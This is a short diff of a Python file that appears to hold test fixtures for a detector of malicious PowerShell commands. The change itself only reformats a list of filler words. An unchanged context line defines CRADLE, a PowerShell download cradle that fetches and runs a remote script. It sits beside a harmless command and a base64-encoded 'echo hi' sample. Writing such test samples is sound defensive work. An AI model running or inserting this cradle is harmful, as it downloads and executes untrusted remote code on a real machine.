@@ -28,7 +28,21 @@ ROOT = Path(__file__).parent.parent
 CRADLE = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"
 HARMLESS = "Get-ChildItem -Path $home -Filter *.log | Sort-Object Length | Select-Object -First 5"
 ECHO_HI = "ZQBjAGgAbwAgAGgAaQA="
-FILLER = "river stone cloud paper window garden candle silver orange market winter bridge forest".split()
+FILLER = [
+    "river",
+    "stone",
+    "cloud",
+    "paper",
+    "window",
+    "garden",
+    "candle",
+    "silver",
+    "orange",
+    "market",
+    "winter",
+    "bridge",
+    "forest",
+]
 MARKER = "zebra"
 
 
